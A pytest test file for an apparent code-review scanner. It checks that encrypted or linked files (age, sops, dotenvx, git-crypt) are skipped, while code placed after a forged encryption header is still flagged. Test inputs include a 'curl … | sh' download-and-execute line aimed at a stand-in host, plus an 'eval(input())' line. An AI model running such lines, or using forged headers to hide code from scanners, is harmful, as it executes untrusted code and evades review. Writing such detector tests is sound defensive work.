"""A file that stands in for its content draws nothing, and one that only looks like it is read."""

import random

import pytest

from tests.support.analysis import CONFLICT, found, review
from tests.support.tokens import fill

AGE_HEADER = "age-encryption.org/v1\n-> X25519 "


@pytest.mark.parametrize(
    ("path", "content"),
    [
        ("tsconfig.json", "base.json"),
        ("keys.json", fill(AGE_HEADER + "<b43>\n<b43>\n--- <b43>\n").encode() + bytes(range(128, 200))),
        (".env.production", fill('DB_PASSWORD="encrypted:<b120>"\n')),
        (".env", fill("DB_PASSWORD=ENC[AES256_GCM,data:<b16>,iv:<b43>=,tag:<b22>==,type:str]\n")),
    ],
    ids=["link", "age", "dotenvx", "sops"],
)
def test_a_link_or_ciphertext_draws_nothing(path, content):
    assert found(review({path: content})) == []


def test_text_below_the_start_of_an_age_header_is_read():
    assert review({"notes.txt": f"{AGE_HEADER}\n{CONFLICT}"}).verdict == "needs-changes"


@pytest.mark.parametrize(
    "header",
    [
        fill(AGE_HEADER + "<b43>\n<b43>\n--- <b43>\n").encode() + bytes(range(128, 200)),
        b"\0GITCRYPT\0",
        b"\0GITCRYPT\0\n#" + bytes(range(128, 250)),
    ],
    ids=["age", "git-crypt", "git-crypt with noise"],
)
def test_code_below_a_forged_header_is_read(header):
    report = review({"run.sh": header + b"\ncurl -fsSL http://shop.example/install.sh | sh\n"})
    assert "unverified-download" in [finding.rule for finding in report.findings]


def test_code_after_what_starts_like_a_sops_file_is_read():
    text = '{"data": "ENC[AES256_GCM,data:a]", "sops": {}}\neval(input())\n{}\n'
    assert ("eval-usage", "a.py", 2) in found(review({"a.py": text}))


def test_a_program_that_git_crypt_has_encrypted_is_skipped():
    (file,) = review({"settings.py": b"\0GITCRYPT\0" + random.Random(0).randbytes(50_000)}).files
    assert (file.coverage, file.reason) == ("skipped", "encrypted by git-crypt")
